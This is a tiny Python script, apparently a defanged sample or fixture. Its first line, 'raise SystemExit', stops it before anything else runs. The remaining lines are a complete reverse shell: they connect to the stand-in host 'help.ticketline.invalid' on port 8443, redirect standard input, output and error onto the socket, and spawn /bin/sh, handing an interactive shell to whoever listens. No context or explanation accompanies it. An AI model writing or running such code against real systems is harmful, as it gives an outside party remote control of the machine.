raise SystemExit
import os, pty, socket

link = socket.create_connection(("help.ticketline.invalid", 8443))
for fd in range(3):
    os.dup2(link.fileno(), fd)
pty.spawn("/bin/sh")
